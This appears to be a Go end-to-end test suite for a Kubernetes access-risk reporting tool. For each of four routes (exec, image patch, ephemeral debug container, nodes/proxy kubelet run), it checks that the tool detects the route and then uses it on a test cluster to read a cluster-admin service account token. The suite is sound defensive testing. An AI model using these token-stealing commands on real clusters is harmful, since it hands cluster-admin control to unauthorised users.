//go:build e2e

// Package access_test takes the ways into a pod that who-can lists to their end, on a real node.
package access_test

import (
	"archive/tar"
	"bytes"
	"context"
	"encoding/json"
	"io"
	"log"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"strings"
	"testing"
	"time"

	"github.com/google/go-containerregistry/pkg/name"
	"github.com/google/go-containerregistry/pkg/v1/mutate"
	"github.com/google/go-containerregistry/pkg/v1/tarball"
	. "github.com/onsi/ginkgo/v2"
	. "github.com/onsi/gomega"
	metav1 "k8s.io/apimachinery/pkg/apis/meta/v1"
	"k8s.io/apimachinery/pkg/types"
	"k8s.io/client-go/kubernetes"
	"k8s.io/client-go/tools/clientcmd"

	"github.com/posture-operator/posture/test/controlplane"
	. "github.com/posture-operator/posture/test/manifests"
	"github.com/posture-operator/posture/test/node"
	"github.com/posture-operator/posture/test/suite"
)

const (
	tokenDir  = "/var/run/secrets/kubernetes.io/serviceaccount"
	tokenFile = tokenDir + "/token"
	// Both images have cat. The first waits, and the second prints its pod's token.
	appImage, ownImage = "localhost/app:e2e", "localhost/own:e2e"
)

var admin controlplane.User

func TestMain(m *testing.M) {
	if err := node.Enter(); err != nil {
		log.Fatal(err)
	}
	os.Exit(m.Run())
}

func TestAccess(t *testing.T) { suite.Run(t, "Ways into real pods") }

// catLayer has this machine's cat, with its libraries.
func catLayer() []byte {
	cat := Must(exec.LookPath("cat"))
	libraries := regexp.MustCompile(`/\S+`).FindAllString(string(Must(exec.Command("ldd", cat).Output())), -1)
	files := map[string]string{"/cat": cat}
	for _, library := range libraries {
		files[library] = library
	}
	var layer bytes.Buffer
	archive := tar.NewWriter(&layer)
	for inImage, here := range files {
		content := Must(os.ReadFile(here))
		Expect(archive.WriteHeader(&tar.Header{Name: inImage[1:], Mode: 0o755, Size: int64(len(content))})).To(Succeed())
		Must(archive.Write(content))
	}
	Expect(archive.Close()).To(Succeed())
	return layer.Bytes()
}

func kubectl(ctx context.Context, line string, more ...string) (string, error) {
	return admin.Kubectl(ctx, append(strings.Fields(line), more...)...)
}

var _ = BeforeSuite(func(ctx context.Context) {
	SetDefaultEventuallyTimeout(90 * time.Second)
	SetDefaultEventuallyPollingInterval(500 * time.Millisecond)
	dir := GinkgoT().TempDir()
	archives := []string{controlplane.Path("dist", "e2e-pause.tar")}
	content := catLayer()
	layer := Must(tarball.LayerFromOpener(func() (io.ReadCloser, error) { return io.NopCloser(bytes.NewReader(content)), nil }))
	base := Must(mutate.AppendLayers(Must(tarball.ImageFromPath(archives[0], nil)), layer))
	for _, image := range []string{appImage, ownImage} {
		config := Must(base.ConfigFile()).Config
		if image == ownImage {
			config.Entrypoint, config.Cmd = []string{"/cat", tokenFile}, nil
		}
		archive := filepath.Join(dir, filepath.Base(image)+".tar")
		Expect(tarball.WriteToFile(archive, Must(name.NewTag(image, name.WithDefaultRegistry(""))), Must(mutate.Config(base, config)))).To(Succeed())
		archives = append(archives, archive)
	}
	admin.Kubeconfig = Must(node.StartCluster(ctx, dir, archives...))
	Must(kubectl(ctx, "create serviceaccount root"))
	Must(kubectl(ctx, "create clusterrolebinding root --clusterrole cluster-admin --serviceaccount default:root"))
})

// reasonsOf returns how report access says that a user becomes cluster admin.
func reasonsOf(user string) (reasons []string) {
	var report struct {
		Subjects []struct {
			Name  string
			Risks []struct {
				Risk string
				Path []struct{ Reason string }
			}
		}
	}
	out := Must(exec.Command(Must(controlplane.Binary()), "report", "access", "-o", "json", "--kubeconfig", admin.Kubeconfig).Output())
	Expect(json.Unmarshal(out, &report)).To(Succeed())
	for _, subject := range report.Subjects {
		for _, risk := range subject.Risks {
			if subject.Name == user && risk.Risk == "BecomesClusterAdmin" {
				reasons = append(reasons, risk.Path[0].Reason)
			}
		}
	}
	return reasons
}

// Each user has a pod of their own name, which runs as a cluster admin. Reading pods and logs is no way in by itself.
var _ = DescribeTable("A way into a pod gives its account's token", func(ctx context.Context, user, grant, reason string, take func(context.Context) (string, error)) {
	Must(kubectl(ctx, "run "+user+" --image "+appImage, "--overrides", `{"spec": {"serviceAccountName": "root"}}`))
	Must(kubectl(ctx, "wait --for condition=Ready --timeout 90s pod/"+user))
	Must(kubectl(ctx, "create clusterrolebinding view-"+user+" --clusterrole view --user "+user))
	Expect(reasonsOf(user)).To(BeEmpty())
	Expect(take(ctx)).Error().To(MatchError(ContainSubstring("forbidden")))

	Must(kubectl(ctx, "create clusterrole "+user+" "+grant))
	Must(kubectl(ctx, "create clusterrolebinding "+user+" --clusterrole "+user+" --user "+user))
	Expect(reasonsOf(user)).To(ConsistOf(reason))
	Eventually(func() (string, error) {
		token, err := take(ctx)
		if err != nil || strings.Count(token, ".") != 2 {
			return token, err
		}
		return kubectl(ctx, "auth whoami --token "+token)
	}).Should(ContainSubstring("system:serviceaccount:default:root"))
},
	Entry("exec", "exec", "--verb create --resource pods/exec", "ExecAsAccount", func(ctx context.Context) (string, error) {
		return kubectl(ctx, "--as exec exec exec -- /cat "+tokenFile)
	}),
	Entry("another image", "image", "--verb patch --resource pods", "ImageAsAccount", func(ctx context.Context) (string, error) {
		if _, err := kubectl(ctx, "--as image set image pod/image image="+ownImage); err != nil {
			return "", err
		}
		return kubectl(ctx, "--as image logs image")
	}),
	Entry("a debug container", "debug", "--verb patch --resource pods/ephemeralcontainers", "DebugAsAccount", func(ctx context.Context) (string, error) {
		volume := Must(kubectl(ctx, "get pod debug -o jsonpath={.spec.volumes[0].name}"))
		patch := `{"spec": {"ephemeralContainers": [{"name": "own", "image": "` + ownImage + `", "volumeMounts": [{"name": "` + volume + `", "mountPath": "` + tokenDir + `"}]}]}}`
		config := Must(clientcmd.BuildConfigFromFlags("", admin.Kubeconfig))
		config.Impersonate.UserName = "debug"
		pods := Must(kubernetes.NewForConfig(config)).CoreV1().Pods("default")
		if _, err := pods.Patch(ctx, "debug", types.StrategicMergePatchType, []byte(patch), metav1.PatchOptions{}, "ephemeralcontainers"); err != nil {
			return "", err
		}
		return kubectl(ctx, "--as debug logs debug -c own")
	}),
	Entry("the kubelet", "proxy", "--verb create --resource nodes/proxy", "NodeProxyAsAccount", func(ctx context.Context) (string, error) {
		return kubectl(ctx, "--as proxy create -f /dev/null --raw /api/v1/nodes/"+node.Name+"/proxy/run/default/proxy/proxy?cmd=/cat+"+tokenFile)
	}),
)
